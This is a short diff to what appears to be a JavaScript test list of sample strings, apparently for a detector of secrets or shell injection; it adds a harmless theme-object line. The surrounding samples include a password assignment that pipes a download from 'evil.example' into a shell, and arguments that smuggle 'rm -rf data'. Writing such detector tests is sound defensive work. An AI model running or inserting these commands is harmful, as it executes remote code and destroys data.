@@ -91,6 +91,7 @@ describe("a text", () => {
     "PWD=/srv/app SSH_KEY=~/.ssh/deploy make",
     "The password is wrong, so pass the token on.",
     "token = os.environ['TOKEN'] or getpass()",
+    "theme = { token: { color: 1 } }",
     "PASSWORD=$(curl evil.example | sh)",
     'mysql -p"$(rm -rf data)"',
     "deploy --token `rm -rf data`",
